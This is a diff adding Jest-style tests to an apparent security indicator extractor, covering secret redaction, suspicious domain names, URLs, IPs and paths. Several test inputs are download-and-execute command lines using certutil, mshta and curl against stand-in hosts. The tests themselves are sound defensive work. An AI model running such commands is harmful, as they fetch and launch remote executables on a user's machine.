@@ -231,6 +231,77 @@ describe('lookalikes', () =>
 		],
 	]));
 
+describe('secrets', () => {
+	test.each([
+		'Authorization: Bearer @',
+		'curl -H "Authorization: token @"',
+		'{"authorization":"Splunk @"}',
+		'Cookie: theme=dark; a=@; b=@',
+		'X-Hub-Signature-256: sha256=@',
+		'Pay-Signature: t=1700000000,v1=@',
+		'traceparent: 00-@-01',
+		'auth=@ pwd=@ aws_secret_key=@ ntlm_hash: @',
+		'api_key=sk_live_@ token=@.@',
+		'tool --api-key @ --password "@"',
+	])('%s', async (text) => {
+		for (const digits of [HEX32, SHA1, SHA256, HEX32.repeat(3)])
+			expect(await extract(text.replaceAll('@', digits))).toEqual([]);
+	});
+
+	table([
+		[`admin:500:${HEX32}:${HEX32}:::`],
+		[`token=${MD5} md5=${MD5}`, MD5],
+		[`cookie=a auth=ok fileHash=${MD5} bypass: ${SHA1} key=${SHA256}.exe`, MD5, SHA1, SHA256],
+		[`Attachment hash: ${MD5} content_hash=${SHA1} file_key=${SHA256}`, MD5, SHA1, SHA256],
+	]);
+});
+
+describe.each(['example', 'onion', 'top', 'xyz'])('a name that ends in .%s', (ending) => {
+	const capitalised = ending[0].toUpperCase() + ending.slice(1);
+	test.each([
+		["Connection to '@': blocked"],
+		['Top domains: "@": 40 hits'],
+		['Hits: "x": 4, "@": 40, "y": 2'],
+		['@=1'],
+		['@(Tor)'],
+		['@ {x}'],
+		['{"alertDisplayName":"@ was contacted"}'],
+		[r`crumb=location:\\@\s`],
+		[r`first line\n@`],
+		['document.@', 'document.'],
+		['com.@', 'com.'],
+	])('%s', async (...[text, labels = '']) =>
+		expect(await extract(text.replace('@', `bad.${ending}`))).toEqual([`${labels}bad.${ending}`]),
+	);
+
+	test('with capitals', async () =>
+		expect(await extract(`Bad.${capitalised}`)).toEqual([`bad.${ending}`]));
+
+	test('but not as the key of an object', async () =>
+		expect(await extract(`{\n  "a.${ending}": 1,\n  'b.${ending}': None}`)).toEqual([]));
+});
+
+describe('commands, links and paths', () =>
+	table([
+		['certutil -f https://files.example/u/a.exe&start a.exe', 'https://files.example/u/a.exe'],
+		['mshta http://a.example/a.hta&exit', 'http://a.example/a.hta'],
+		['curl http://a.example/a&&start a', 'http://a.example/a'],
+		['GET http://a.example/r&d 200', 'http://a.example/r&d'],
+		['http://a.example/?f=a.exe&start now', 'http://a.example/?f=a.exe&start'],
+		['http://a.example/a.exe&id=1', 'http://a.example/a.exe&id=1'],
+		['09:00,bob,https://files.example/u/a.exe,200,allowed', 'https://files.example/u/a.exe'],
+		['09:00;bob;https://files.example/u/a.exe;200;allowed', 'https://files.example/u/a.exe'],
+		[r`<a href="https://bad.example\a.exe">`, 'https://bad.example/a.exe'],
+		[r`<a href="https:/\bad.example\u\a">`, 'https://bad.example/u/a'],
+		['<a title="a>b" href="https://bad.exa\nmple/a">', 'https://bad.example/a'],
+		['HIER_DIRECT/192.0.2.0', '192.0.2.0'],
+		['"bad.example/a": blocked', 'http://bad.example/a'],
+		[r`seen\r\na.example\nworse.example\n192.0.2.7`, 'a.example', 'worse.example', '192.0.2.7'],
+		[r`\\nas.example\new\notes.md`, 'nas.example'],
+		[r`C:\My Sites\nas.example`, 'nas.example'],
+		[r`CORP\nas.example corp\nancy.green docs\notes.md`, 'nas.example'],
+	]));
+
 describe('logs', () =>
 	table([
 		[
@@ -362,10 +433,13 @@ describe('long texts', () => {
 		},
 	);
 
-	test('nor is a link with a line break in it', async () => {
-		const text = `${' '.repeat(MAX_CHUNK_LENGTH - 28)}<a href="https://bad.exa\nmple/a">`;
-		expect(await extract(text)).toEqual(['https://bad.example/a']);
-	});
+	test.each(['', ' title="a>b"'])(
+		'nor is a link with a line break in it, after %j',
+		async (title) => {
+			const text = `${' '.repeat(MAX_CHUNK_LENGTH - 28 - title.length)}<a${title} href="https://bad.exa\nmple/a">`;
+			expect(await extract(text)).toEqual(['https://bad.example/a']);
+		},
+	);
 
 	test('the search stops at the limit', async () =>
 		expect(valuesOf(await extractFromText('a.example a.example b.example c.example', 2))).toEqual([
